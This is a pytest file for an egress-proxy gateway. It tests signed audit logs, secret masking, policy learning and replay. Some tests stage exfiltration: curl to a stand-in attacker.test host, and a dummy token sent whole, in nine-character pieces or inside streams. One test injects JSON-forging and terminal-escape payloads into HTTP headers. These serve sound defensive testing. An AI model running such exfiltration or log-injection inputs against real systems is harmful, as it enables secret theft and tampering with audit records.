"""The log as the real gateway writes it, and the auditor's tools on it."""

import json
import os
import signal
import ssl
import subprocess
from contextlib import suppress
from importlib.resources import files
from pathlib import Path
from types import SimpleNamespace

import jsonschema
import pytest
import yaml

from tests.review.workday import HOSTS, SECRET, Workday
from tests.support.cli import EGRESS, egress
from tests.support.origin import Origin
from tests.support.proxy import RunningProxy
from tests.support.waiting import wait_for

SCHEMA = json.loads(files("egress.audit").joinpath("schema.json").read_text())
ENV = {"API_TOKEN": SECRET}


def assert_fits_the_schema(records):
    """Strictly: the gateway writes no event or field that the schema does not describe."""
    for record in records:
        jsonschema.validate(record, SCHEMA)
        assert (
            record.keys()
            <= SCHEMA["properties"].keys() | SCHEMA["$defs"][record["event"]]["properties"].keys()
        )


@pytest.fixture(scope="module")
def day(ca, tmp_path_factory):
    """One finished run under a tight policy."""
    scratch = tmp_path_factory.mktemp("day")
    with Origin(ca) as origin:
        workday = Workday(origin, scratch)
        with RunningProxy(scratch, ca, workday.tight_policy(), env=ENV, hosts=HOSTS) as gateway:
            workday.work(gateway)
            assert all(workday.leak(gateway))
            workday.stray(gateway)
            assert egress("approve", gateway.folder, "extra.test", "--for", "5m").status == 0
            key = scratch / "key.pub"
            key.write_text(egress("key").stdout)
        yield SimpleNamespace(gateway=gateway, folder=gateway.folder, key=key)


@pytest.fixture
def gateway(proxy, origin):
    policy = {
        "allow": [f"api.test:{origin.port}"],
        "credentials": {"API_TOKEN": {"hosts": ["api.test"]}},
    }
    return proxy(policy, env=ENV)


@pytest.mark.slow
def test_a_real_log_fits_the_published_schema_and_verifies_with_the_public_key_alone(day):
    jsonschema.Draft202012Validator.check_schema(SCHEMA)
    records = day.gateway.records()
    assert {r["event"] for r in records} >= {"request", "connection", "package", "push", "grant"}
    assert_fits_the_schema(records)
    result = egress("verify", day.folder, "--key", day.key)
    assert (result.status, "does not prove containment" in result.stdout) == (0, True)


def test_the_log_holds_neither_the_secret_nor_the_dummy(day):
    dummy = day.gateway.dummy("API_TOKEN")
    assert "[masked]" in day.gateway.log
    for text in (SECRET, dummy[-16:], dummy.encode().hex()[-24:]):
        assert text not in day.gateway.log


def test_the_report_and_the_end_record_count_alike(day):
    totals = day.gateway.records("end")[0]["totals"]
    answers = egress("report", day.folder, "--key", day.key, "--json").json()
    assert (totals["leaks"], totals["refusals"]) == (5, 18)
    assert answers["leaks"]["headline"] == "Yes: 5 attempts, all blocked"
    assert answers["refusals"]["headline"] == "18 attempts"
    assert {host for host, _ in answers["hosts"]["items"]} == totals["hosts"].keys()
    assert answers["credentials"]["items"] == [["API_TOKEN", "api.test"]]
    assert answers["supply"]["headline"] == "At least 1 package, 1 ref pushed"


def test_a_run_replayed_against_its_own_policy_changes_nothing(day):
    for policy in (day.gateway.policy, day.folder / "policy.yaml"):
        result = egress("replay", day.folder, "--policy", policy, "--json").json()
        assert (result["changes"], result["attempts"] > 20) == ([], True)


def test_a_policy_learned_from_a_tight_run_keeps_its_sections(day, tmp_path):
    assert egress("learn", day.folder, "-o", tmp_path / "learned.yaml").status == 0
    learned = yaml.safe_load((tmp_path / "learned.yaml").read_text())
    assert {rule["host"] for rule in learned["allow"]} == {"api.test", "docs.test"}
    assert (list(learned["registries"]), learned["git"][0]["push"]) == (["pypi"], ["agent/*"])
    result = egress("replay", day.folder, "--policy", tmp_path / "learned.yaml", "--json").json()
    assert result["changes"] == []


def test_a_policy_learned_from_an_open_run_passes_its_work_and_refuses_its_leaks(
    proxy, origin, tmp_path
):
    workday = Workday(origin, tmp_path)
    with proxy(
        workday.open_policy() | {"leaks": {"action": "record"}}, env=ENV, hosts=HOSTS
    ) as first:
        workday.work(first)
        assert not any(workday.leak(first))
    learned = egress("learn", first.folder, cwd=tmp_path).stdout
    policy = yaml.safe_load(learned)
    assert {rule["host"] for rule in policy["allow"]} == {"api.test", "docs.test"}
    assert policy["registries"]["pypi"]["url"] == origin.url("index.test", "/simple/")
    assert [entry["repo"] for entry in policy["git"]] == [workday.forge.url("acme/shop")]
    assert "#   POST " + origin.url("attacker.test", "/up") in learned

    second = proxy(learned, env=ENV)
    workday.work(second)
    origin.forget()
    assert all(workday.leak(second))
    assert second.request("GET", origin.url("attacker.test")).refusal == "host-not-allowed"
    assert not origin.requests


def test_a_refusal_the_origins_403_and_a_failure_can_be_told_apart(gateway, origin):
    seen = [
        # A GET would be tried again, and recorded again.
        gateway.request("POST", origin.url(host, path))
        for host, path in (
            ("attacker.test", "/"),
            ("api.test", "/status?code=403"),
            ("api.test", "/reset"),
        )
    ]
    assert [(r.status, r.refusal) for r in seen] == [
        (403, "host-not-allowed"),
        (403, None),
        (502, None),
    ]
    assert [r["decision"] for r in gateway.stop().records("request")] == ["deny", "allow", "allow"]
    own, failure = gateway.records("response")
    assert (own["status"], own["error"], own["reason"]) == (403, None, None)
    assert (bool(failure["error"]), failure["reason"]) == (True, None)
    lines = egress("log", gateway.folder).stdout.splitlines()
    assert [line.split()[1] for line in lines] == ["start", "refused", "allowed", "failed", "end"]


def test_a_client_that_leaves_and_a_handshake_that_is_abandoned_each_leave_a_record(
    gateway, origin
):
    with gateway.stream("GET", origin.url("api.test", "/download?size=2000000000")) as response:
        assert response.read(1000)
        response.close()
    record = gateway.wait_for_record("response")
    assert record["error"]
    assert 0 < record["bytes_down"] < 2_000_000_000
    with gateway.tunnel("api.test", origin.port) as tunnel, pytest.raises(ssl.SSLError):
        ssl.create_default_context().wrap_socket(tunnel, server_hostname="api.test")
    assert gateway.wait_for_record("connection", host="api.test")["protocol"] == "tls"
    assert_fits_the_schema(gateway.stop().records())


def test_an_unused_connection_is_on_record_as_neither_a_refusal_nor_traffic(proxy, origin):
    gateway = proxy({"allow": [f"api.test:{origin.port}"]})
    gateway.tls("api.test", origin.port).close()
    record = gateway.wait_for_record("connection", host="api.test")
    assert (record["decision"], record["unused"], record["address"]) == ("allow", True, None)
    assert "nothing was sent" in gateway.wait_for_record("response", id=record["id"])["error"]
    assert_fits_the_schema(gateway.stop().records())
    totals, folder = gateway.records("end")[0]["totals"], gateway.folder
    assert (totals["refusals"], totals["hosts"], origin.received_nothing()) == (0, {}, True)
    assert " unused " in egress("log", folder, "--host", "api.test").stdout
    assert str(folder) not in egress("runs", "--json", "--host", "api.test").stdout
    assert "allow" not in yaml.safe_load(egress("learn", folder).stdout)
    replayed = egress("replay", folder, "--policy", folder / "policy.yaml", "--json")
    assert json.loads(replayed.stdout)["changes"] == []
    assert "Nowhere" in egress("report", folder, "--json").stdout


def test_newlines_and_escapes_neither_forge_a_record_nor_reach_the_terminal(gateway, origin):
    forged = b'"}\\n{"event":"end"}\x1b]0;owned\x07\x9b2J\xe2\x80\xae'
    heads = [
        b"GET /%s%%0a HTTP/1.1\r\nHost: attacker.test\r\n\r\n" % forged,
        b"GET / HTTP/1.1\r\nHost: %s\r\n\r\n" % forged,
        b"GET / HTTP/1.1\r\nHost: attacker.test\r\nX-%s: %s\n\t\r\n\r\n" % (forged, forged),
        b"%s / HTTP/1.1\r\nHost: attacker.test\r\n\r\n" % forged,
    ]
    for head in heads:
        with gateway.tls("attacker.test", origin.port) as connection:
            connection.sendall(head)
            assert connection.recv(12)[9:10] == b"4"
    records = gateway.stop().records()
    assert sum(record.get("decision") == "deny" for record in records) == len(heads)
    assert [record["event"] for record in records].count("end") == 1
    shown = egress("log", gateway.folder).stdout
    assert "owned" in shown
    for text in (gateway.log, gateway.stderr, shown):
        assert all(line.isprintable() for line in text.split("\n"))
    assert egress("verify", gateway.folder).status == 0


def test_a_leak_late_in_a_stream_or_a_websocket_does_not_leave_its_request_looking_clean(
    gateway, origin
):
    dummy = gateway.dummy("API_TOKEN")
    with gateway.websocket(origin.url("api.test", "/chat", "wss")) as socket:
        socket.send("hello")
        assert socket.recv() == "hello"
        socket.send(dummy)
        gateway.wait_for_record("finding")

    def body():
        while not any(request.path == "/sink" for request in origin.requests):
            yield b"ordinary words " * 20_000
        yield dummy.encode()

    with suppress(OSError):
        gateway.request("POST", origin.url("api.test", "/sink"), body=body())
    wait_for(lambda: len(gateway.records("response")) == 2)
    assert dummy.encode() not in origin.raw
    assert [r["findings"] for r in gateway.stop().records("request")] == [[], []]
    assert_fits_the_schema(gateway.records())
    listed = [
        json.loads(line)
        for line in egress("log", gateway.folder, "--leaks", "--json").stdout.splitlines()
    ]
    assert [(r["path"], r["findings"][0]["name"], r["response"]["reason"]) for r in listed] == [
        ("/chat", "API_TOKEN", "leak"),
        ("/sink", "API_TOKEN", "leak"),
    ]
    assert "allow" not in yaml.safe_load(egress("learn", gateway.folder).stdout)


def test_an_existing_run_folder_is_never_overwritten(day):
    before = {path: path.read_bytes() for path in day.folder.rglob("*") if path.is_file()}
    flags = ["--policy", day.gateway.policy, "--listen", "127.0.0.1:0", "--run-dir", day.folder]
    result = egress("proxy", *flags, env=ENV)
    assert (result.status, "already holds a run" in result.stderr) == (2, True)
    assert before == {path: path.read_bytes() for path in day.folder.rglob("*") if path.is_file()}


@pytest.mark.parametrize("victim", ["gateway", "cli"])
def test_after_kill_9_the_log_is_readable_and_cut_short(gateway, origin, victim):
    follower = subprocess.Popen(
        [*EGRESS, "log", gateway.folder, "--follow"], stdout=subprocess.PIPE
    )
    assert gateway.request("GET", origin.url("api.test", "/before")).status == 200
    signed = wait_for(
        lambda: gateway.records()[-1]["event"] == "checkpoint" and len(gateway.records())
    )
    assert egress("verify", gateway.folder, "--json").json()["status"] == "running"
    cli = gateway.process.pid
    (child,) = Path(f"/proc/{cli}/task/{cli}/children").read_text().split()
    os.kill(int(child) if victim == "gateway" else cli, signal.SIGKILL)
    assert b"/before" in follower.communicate(timeout=60)[0]
    result = egress("verify", gateway.folder)
    assert (result.status, f"cut short: signed up to line {signed}," in result.stdout) == (1, True)
    assert egress("runs", "--json").json()[0]["outcome"] == "cut-short"


@pytest.mark.docker
def test_a_sandboxs_log_proves_containment_and_its_summary_says_so(
    run_sandboxed, portal, origin, tmp_path
):
    portal.serve(origin)
    script = "curl -sS --noproxy '*' https://api.test/ https://attacker.test/"
    run = run_sandboxed(
        {"allow": ["api.test"]}, "sh", "-c", script, flags=["--summary", tmp_path / "job.md"]
    )
    assert "To allow it: allow: [attacker.test]" in run.stderr
    assert run.records("dns")
    assert_fits_the_schema(run.records())
    assert egress("verify", run.folder, "--json").json()["proves_containment"]
    assert "| Does it prove containment? | **Yes**" in (tmp_path / "job.md").read_text()
    assert "Its standard output" in egress("report", run.folder, "-o", "-").stdout


def test_a_secret_sent_in_pieces_is_marked_so_and_its_host_is_not_learned(proxy, origin):
    policy = {"allow": [f"*:{origin.port}"], "credentials": {"API_TOKEN": {"hosts": "api.test"}}}
    gateway = proxy(policy, env=ENV)
    dummy = gateway.dummy("API_TOKEN")
    assert gateway.request("GET", origin.url("api.test")).status == 200
    urls = [origin.url("attacker.test", f"/?q={dummy[at:][:9]}") for at in range(0, len(dummy), 9)]
    refusals = [gateway.request("GET", url).refusal for url in urls]
    assert (refusals[0], "leak" in refusals) == (None, True)
    folder = gateway.stop().folder
    assert "attacker.test" not in json.dumps(yaml.safe_load(egress("learn", folder).stdout))
    assert "a piece at a time" in egress("report", folder, "--json").stdout


def test_a_credential_that_its_command_spells_out_is_not_in_the_run_folder(proxy, origin):
    binding = {"from": f"command:echo {SECRET}", "hosts": "api.test"}
    gateway = proxy({"allow": [f"api.test:{origin.port}"], "credentials": {"API_TOKEN": binding}})
    headers = {"Authorization": f"Bearer {gateway.dummy('API_TOKEN')}"}
    assert gateway.request("GET", origin.url("api.test"), headers).status == 200
    folder = gateway.stop().folder
    assert gateway.records("request")[0]["credentials"] == ["API_TOKEN"]
    texts = [file.read_bytes() for file in folder.rglob("*") if file.is_file()]
    assert not any(SECRET.encode() in text for text in texts)
    assert egress("verify", folder).status == 0
    assert "Write the command of API_TOKEN again" in egress("learn", folder).stdout


def test_a_secret_known_only_by_its_name_is_passed_on_and_is_in_no_file(proxy, origin):
    password, signature = "hunter" + "2x", SECRET[::-1][:20]
    command = f"command:sh -c 'echo {SECRET}' --password {password}"
    binding = {"from": command, "hosts": "api.test"}
    gateway = proxy({"allow": [f"cdn.test:{origin.port}"], "credentials": {"API_TOKEN": binding}})
    target = f"/a.tgz?X-Amz-Signature={signature}&access_token={password}&part=1"
    assert gateway.request("GET", origin.url("cdn.test", target)).status == 200
    assert gateway.request("GET", origin.url("attacker.test", target)).refusal
    assert target.encode() in origin.raw
    files = [file for file in gateway.stop().folder.rglob("*") if file.is_file()]
    kept = b"".join(file.read_bytes() for file in files) + gateway.stderr.encode()
    assert b"X-Amz-Signature=[masked]&access_token=[masked]&part=1" in kept
    assert [value for value in (password, signature) if value.encode() in kept] == []
